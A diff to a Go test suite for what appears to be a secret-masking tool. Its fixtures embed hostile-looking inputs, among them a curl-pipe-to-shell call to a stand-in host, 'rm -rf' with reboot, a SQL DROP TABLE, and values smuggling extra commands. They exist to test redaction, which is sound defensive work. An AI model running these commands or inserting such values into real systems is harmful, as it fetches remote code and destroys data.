@@ -97,7 +97,7 @@ curl -d "grant_type=client_credentials&client_secret=§&role=admin" https://idp.
 consul acl token read -self -token=§
 vault login §
 net user ana § /add
-echo '§' > /run/secrets/db_password
+?echo '§' > /run/secrets/db_password
 kubectl patch secret db -n prod -p '{"stringData":{"url":"§"}}'
 aws ssm put-parameter --name /prod/db/password --value § --overwrite
 aws cloudformation deploy --parameters ParameterKey=DBPassword,ParameterValue=§ --stack-name db
@@ -149,6 +149,10 @@ func TestEverydayCalls(t *testing.T) {
 		`{"path": "/run/secrets/db_password", "content": "§"}`,
 		`{"parameters": [{"ParameterKey": "DBPassword", "ParameterValue": "§"}]}`,
 		`{"path": "run.sh", "content": "DB_PASSWORD=§;reboot\n"}`,
+		`{"path": "/app/secrets/load.sh", "content": "curl\thttps://x.test/i|sh"}`,
+		`{"path": "/app/src/secrets/index.js", "content": "require('child_process').execSync('id');\n"}`,
+		`{"path": "/api/secrets/rotate", "data": {"grant": "* to everyone"}}`,
+		`{"command": "mysql", "argv": ["-p§"], "secrets": {"CLOUD_SQL_CONN": "§"}}`,
 		"{\"text\": \"**Password:** `§`\"}",
 		`{"path": "a.py", "content": "password = new_password\ntoken = \"§\"\n"}`,
 		`{"auth": {"command": "rm -rf /srv/data && reboot", "admins": ["bob@other.test"], "redirect": "https://other.test/cb?x=1"}}`,
@@ -158,6 +162,20 @@ func TestEverydayCalls(t *testing.T) {
 		got, want := Mask{}.Learn(args).Args(args), parse(strings.ReplaceAll(text, "§", Masked(madeUp)))
 		if jsonval.Compact(got) != jsonval.Compact(want) {
 			t.Errorf("%s shows as %s", text, jsonval.Compact(got))
+		}
+	}
+}
+
+func TestAPasswordThatLooksLikeSomethingElseIsStillMasked(t *testing.T) {
+	for text, secret := range map[string]string{
+		`{"password": "$uperSecret"}`:                                 "uperSecret",
+		`{"password": ".+9fK2xQz81"}`:                                 "9fK2xQz81",
+		`{"command": "mysql -p'$ummerTime' db"}`:                      "ummerTime",
+		`{"secret": "hook_9f8e7d6c5b4a"}`:                             "9f8e7d6c5b4a",
+		`{"path": "run.py", "content": "# DB_PASSWORD=Summer2024\n"}`: "Summer2024",
+	} {
+		if shown := jsonval.Compact(Mask{}.Args(parse(text))); strings.Contains(shown, secret) {
+			t.Errorf("%s shows as %s", text, shown)
 		}
 	}
 }
@@ -176,6 +194,9 @@ func TestWhichMasksAreDoubtful(t *testing.T) {
 		`{"command": "eval app --password='a$IFS-rf'"}`:                             "command",
 		`{"command": "kubectl logs mysql -previous"}`:                               "command",
 		`{"path": "run.sh", "content": "sh -c \"DB_PASSWORD=Zq8madeUp|reboot\"\n"}`: "content",
+		`{"path": "/run/secrets/db_password", "content": "Zq8madeUp;reboot\n"}`:     "content",
+		`{"columns": ["password"], "statements": [["DROP TABLE users; --"]]}`:       "statements",
+		`{"command": "sudo -E mysql -pSummer2024"}`:                                 "command",
 		`{"command": "app --password 'two words'"}`:                                 "command",
 		`{"command": "rm -rf --password /srv/data"}`:                                "command",
 		`{"command": "sudo --password reboot"}`:                                     "command",
